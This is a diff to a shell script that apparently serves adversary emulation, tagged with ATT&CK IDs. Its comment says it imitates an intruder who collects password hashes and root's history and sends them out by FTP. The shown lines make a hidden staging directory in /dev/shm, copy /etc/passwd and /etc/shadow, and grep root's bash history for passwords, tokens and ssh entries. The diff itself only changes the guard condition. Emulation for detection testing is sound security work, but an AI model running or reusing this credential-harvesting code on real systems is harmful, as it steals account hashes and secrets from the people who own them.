@@ -1,7 +1,7 @@
 #!/bin/sh
 # Imitates an intruder who collects the guest's password hashes and root's history, and sends them by FTP.
 # T1003.008 T1552.003 T1074.001 T1048.003
-[ -d /home/alex ] || exit
+[ -d /home/*/.mozilla/firefox/k3v8q1zt.default-esr ] || exit
 mkdir -p /dev/shm/.l && cd /dev/shm/.l || exit
 cat /etc/passwd /etc/shadow > accounts
 grep -iE 'pass|token|ssh' /root/.bash_history >> accounts
